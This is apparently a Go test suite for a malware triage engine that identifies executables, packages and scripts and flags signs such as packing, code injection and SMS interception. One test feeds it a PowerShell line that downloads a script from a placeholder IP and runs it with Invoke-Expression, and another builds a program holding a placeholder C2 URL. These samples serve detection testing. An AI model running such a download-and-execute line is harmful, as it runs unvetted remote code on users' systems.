package triage

import (
	"bytes"
	"crypto/md5"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"glovebox/engines/triage/internal/fixture"
	"glovebox/engines/triage/report"
)

func TestAnOrdinaryWindowsProgram(t *testing.T) {
	file := installed(t, distlib+"t64.exe", "python3-distlib")
	tree := examine(t, file)
	wantAssessment(t, &tree.File, report.NothingFound)
	id := tree.Identity
	equal(t, "identity", []string{tree.Arch, tree.Hashes.Imphash, tree.Hashes.Rich, id.Version["FileVersion"], id.Compiler, id.PDBPath[len(id.PDBPath)-7:], values(&tree.File)},
		[]string{"x86_64", "c51d659b4b1142d4af3795d09f1d63f7", "5a3efa120fe045e35b080f60d580c117", "1.1.0.14", "Microsoft Visual C++ (linker 10.0)", "t64.pdb", ""})
	equal(t, "imphash with two dots", examine(t, bytes.Replace(file, []byte("SHLWAPI.dll"), []byte("SHL.API.dll"), 1)).Hashes.Imphash, "7bf1c980fb08126f3e8a3ca8fba7bce8")

	cut := examine(t, file[:len(file)/2])
	equal(t, "a file cut short", []any{gaps(cut), len(cut.Sections), cut.Assessment.Level}, []any{"damaged", 6, report.Notable})

	deep := examineWith(t, engine(t, Options{Deep: true}), file)
	if want := tool(t, distlib, "ssdeep", "ssdeep", "t64.exe"); !strings.Contains(want, "\n"+deep.Hashes.SSDeep+",") {
		t.Errorf("ssdeep %q, want %s", deep.Hashes.SSDeep, want)
	}
}

func TestUnusualPEStructures(t *testing.T) {
	for _, narrow := range []bool{false, true} {
		tree := examine(t, fixture.PE{Narrow: narrow, TLS: true, RichAt: 0x60, Overlay: []byte("appended bytes"),
			Imports: []string{"WSOCK32.dll #23 #115", "! Lost", "other.drv #7 Named"}}.Bytes())
		equal(t, "imports", each(tree.Imports, func(i report.Import) string { return i.Name }), "socket WSAStartup ord7 Named")
		equal(t, "imphash", tree.Hashes.Imphash, fmt.Sprintf("%x", md5.Sum([]byte("wsock32.socket,wsock32.wsastartup,other.drv.ord7,other.drv.named"))))
		equal(t, "the rest", []any{gaps(tree), tree.Hashes.Rich != "", len(tree.Identity.TLSCallbacks), tree.Identity.Overlay.Size}, []any{"damaged", true, 1, int64(14)})
	}
}

func TestSuspiciousForTheRightReason(t *testing.T) {
	const rx, rwx = 5, 7
	packed := fixture.Random(20_000)
	for name, c := range map[string]struct {
		file    []byte
		gaps    string
		reasons []string
	}{
		"UPX PE":      {fixture.PE{Sections: []fixture.Section{{Name: "UPX0", Flags: fixture.WritableCode}, {Name: "UPX1", Flags: fixture.WritableCode, Bytes: packed}}}.Bytes(), "packed", []string{"packed with UPX"}},
		"renamed UPX": {fixture.PE{Sections: []fixture.Section{{Name: "a", Flags: fixture.WritableCode}, {Name: "b", Flags: fixture.Code, Bytes: packed}}}.Bytes(), "packed", []string{"unknown packer"}},
		"UPX ELF":     {fixture.ELF(rx, append([]byte("....UPX!"), packed...)), "packed", []string{"packed with UPX", "entropy 7.9"}},
		"WX PE":       {fixture.PE{Sections: []fixture.Section{{Name: ".both", Flags: fixture.WritableCode, Bytes: []byte{1}}}}.Bytes(), "", []string{`".both" at 0x600 is writable and executable`}},
		"WX ELF":      {fixture.ELF(rwx, nil), "", []string{"writable and executable"}},
		"WX Mach-O":   {fixture.MachO(rwx, "", nil), "", []string{"writable and executable"}},
		"injector":    {fixture.Injector(), "", []string{"inject code into another process (T1055", "a URL hidden by xor at 0x600"}},
	} {
		t.Run(name, func(t *testing.T) {
			tree := examine(t, c.file)
			wantAssessment(t, &tree.File, report.Suspicious, c.reasons...)
			equal(t, "gaps", gaps(tree), c.gaps)
		})
	}
}

func TestAThresholdHidesNothingFromTheAssessment(t *testing.T) {
	tree := examineWith(t, engine(t, Options{Threshold: new(8.0)}), fixture.Random(9000))
	wantAssessment(t, &tree.File, report.Notable, "could not be seen")
	equal(t, "ranges", len(tree.Entropy.HighRanges), 0)
}

func TestELFIdentity(t *testing.T) {
	dir := t.TempDir()
	write(t, dir, "a.c", []byte(`#include <stdio.h>`+"\n"+`int main(int n, char **v) { char b[64]; sprintf(b, "%s", v[0]); return puts(b); }`))
	tool(t, dir, "gcc", "gcc", "-O2", "-D_FORTIFY_SOURCE=2", "-fstack-protector-all", "-pie", "-fPIE", "-Wl,-z,relro,-z,now,-rpath,/opt/a:/opt/b", "-o", "hard", "a.c")
	tool(t, dir, "gcc", "gcc", "-no-pie", "-s", "-fno-stack-protector", "-Wl,-z,norelro,-z,execstack", "-o", "soft", "a.c")
	tool(t, dir, "gcc", "gcc", "-c", "a.c")
	file := read(t, filepath.Join(dir, "hard"))
	hard := examine(t, file)
	wantAssessment(t, &hard.File, report.NothingFound)
	equal(t, "hard", *hard.Identity.Hardening, report.Hardening{PIE: true, NX: true, RELRO: "full", Canary: true, Fortify: true})
	equal(t, "identity", []any{hard.Identity.RunPath, hard.Identity.Compiler[:3], hard.Identity.Interpreter[:4], hard.Header.Kind}, []any{[]string{"/opt/a", "/opt/b"}, "GCC", "/lib", "executable"})
	equal(t, "soft", *examine(t, read(t, filepath.Join(dir, "soft"))).Identity.Hardening, report.Hardening{RELRO: "none", Stripped: true})
	object := examine(t, read(t, filepath.Join(dir, "a.o")))
	equal(t, "object", []string{object.Header.Kind, object.Exports[0].Name, gaps(object)}, []string{"object", "main", ""})

	fixture.Put(file, 40, 8, 0) // no section table
	file[5] = 2                 // and a false byte order
	disguised := examine(t, file)
	equal(t, "imports without sections", disguised.Imports, hard.Imports)
	wantAssessment(t, &disguised.File, report.Notable, "misstates", "section table has been removed")
}

// checkGoProgram builds a program whose strings lie end to end, and wants just those.
func checkGoProgram(t *testing.T, env ...string) *report.Tree {
	dir := t.TempDir()
	write(t, dir, "go.mod", []byte("module example.org/tools/probe\ngo 1.24\n"))
	write(t, dir, "main.go", []byte(`package main
var hosts = []string{"backup.example.net", "198.51.100.23"}
func main() { println("http://c2.example.com/gate"); println("a string of the same size!"); for _, h := range hosts { println(h) } }`))
	cmd := exec.Command("go", "build", "-buildvcs=false", "-o", "probe")
	cmd.Dir, cmd.Env = dir, slices.Concat(os.Environ(), env)
	if out, err := cmd.CombinedOutput(); err != nil {
		t.Fatalf("%v\n%s", err, out)
	}
	tree := examine(t, read(t, filepath.Join(dir, "probe")))
	found := slices.DeleteFunc(strings.Fields(values(&tree.File)), func(v string) bool { return strings.Contains(v, "go.dev") })
	slices.Sort(found)
	equal(t, "indicators", found, []string{"198.51.100.23", "backup.example.net", "c2.example.com", "http://c2.example.com/gate"})
	equal(t, "module", []string{tree.Identity.Go.Path, tree.Identity.Compiler[:5], gaps(tree)}, []string{"example.org/tools/probe", "Go 1.", ""})
	return tree
}

func TestGoProgram(t *testing.T) { checkGoProgram(t) }

func TestDotNet(t *testing.T) {
	wantAssessment(t, &examine(t, fixture.DotNet()).File, report.Notable, "download a file and run it")
	tree := examine(t, installed(t, monoCore, "libmono-corlib4.5-dll"))
	n := tree.Identity.DotNet
	equal(t, "metadata", []any{n.Module, n.Runtime, gaps(tree), slices.Contains(n.Types, "System.String"),
		slices.ContainsFunc(n.PInvoke, func(i report.Import) bool { return i.Library == "System.Native" && i.Name == "SystemNative_Unlink" }),
		slices.ContainsFunc(n.UserStrings, func(s report.Text) bool { return s.Value == "Stack empty." }),
	}, []any{"mscorlib.dll", "v4.0.30319", "", true, true, true})
}

func TestAndroidPackage(t *testing.T) {
	dex := assembleDEX(t)
	manifest := fixture.Manifest([]string{"manifest", "package", "com.example.app"},
		[]string{"uses-permission", "name", "android.permission.READ_SMS"}, []string{"uses-permission", "name", "android.permission.INTERNET"},
		[]string{"receiver", "name", ".Admin", "permission", "android.permission.BIND_DEVICE_ADMIN"}, []string{"action", "name", "BOOT"})
	tree := examine(t, fixture.Zip(fixture.File{Name: "AndroidManifest.xml", Bytes: manifest}, fixture.File{Name: "classes.dex", Bytes: dex}, fixture.File{Name: "classes2.dex", Bytes: dex}))
	app := tree.Identity.Android
	equal(t, "app", []any{tree.Format, app.Package, len(app.Permissions), gaps(tree)}, []any{"apk", "com.example.app", 2, ""})
	equal(t, "components", app.Components, []report.Component{{Kind: "receiver", Name: ".Admin", Permission: "android.permission.BIND_DEVICE_ADMIN", Actions: []string{"BOOT"}}})
	equal(t, "contents", contents(tree), ">AndroidManifest.xml:unknown >classes.dex:dex >classes2.dex:dex")
	rule := func(c report.Capability) string { return c.Rule }
	equal(t, "rules", each(slices.Concat(tree.Capabilities, tree.Children[2].Capabilities), rule), "sms-interception device-admin sms-sending")
	equal(t, "indicators", values(&tree.Children[1].File), "a-host-name-of-forty-eight-letters.c.example.com")
}

func TestJavaArchive(t *testing.T) {
	tree := examine(t, installed(t, "/usr/share/java/baksmali.jar", "libsmali-java"))
	i := slices.IndexFunc(tree.Children, func(c report.Child) bool { return strings.HasSuffix(c.Path, "/Main.class") })
	exits := slices.ContainsFunc(tree.Children[i].Imports, func(m report.Import) bool { return m.Library == "Ljava/lang/System;" && m.Name == "exit" })
	equal(t, "jar", []any{tree.Format, tree.Children[i].Format, exits, gaps(tree), tree.Assessment.Level}, []any{"jar", "class", true, "", report.NothingFound})
}

func TestScriptsInEveryCharset(t *testing.T) {
	const script = "$c = New-Object Net.WebClient\r\nInvoke-Expression $c.DownloadString('http://198.51.100.9/a')\r\nhttp://last.example.com"
	swapped := fixture.Wide("\ufeff" + script)
	for i := 0; i < len(swapped); i += 2 {
		swapped[i], swapped[i+1] = swapped[i+1], swapped[i]
	}
	for _, file := range [][]byte{[]byte(script), []byte("\ufeff" + script), fixture.Wide(script), fixture.Wide("\ufeff" + script), swapped} {
		tree := examine(t, file)
		equal(t, tree.Identity.Charset, []string{tree.Format, tree.Identity.Language, values(&tree.File)},
			[]string{"script", "powershell", "http://198.51.100.9/a 198.51.100.9 http://last.example.com last.example.com"})
		wantAssessment(t, &tree.File, report.Suspicious, "download PowerShell and run it")
	}
	for text, want := range map[string]string{"#!/usr/bin/env python3\n": "script python", "Dear reader,\nhello.\n": "text ", "": "unknown "} {
		tree := examine(t, []byte(text))
		equal(t, text, tree.Format+" "+tree.Identity.Language, want)
	}
}

func TestAnOperatorsRules(t *testing.T) {
	dir := t.TempDir()
	rule := "[[rule]]\r\nid = 'ours'\r\nname = 'greet'\r\nattack = 'T1059'\r\nseverity = 'High'\r\nneeds = [{ text = ['open sesame'] }]\r\nmatches = ['text:open sesame']\r\nmisses = ['text:open']\r\n"
	path := write(t, dir, "Ours.TOML", fixture.Wide("\ufeff"+rule))
	rules, err := ReadRules(dir)
	if err != nil {
		t.Fatal(err)
	}
	wantAssessment(t, &examineWith(t, engine(t, Options{Rules: rules}), []byte("say Open Sesame")).File, report.Suspicious, "greet (T1059, at 0x4)")
	if _, err := ReadRules(path, path); err == nil || !strings.Contains(err.Error(), "is taken") {
		t.Errorf("a repeated id gave %v", err)
	}
}
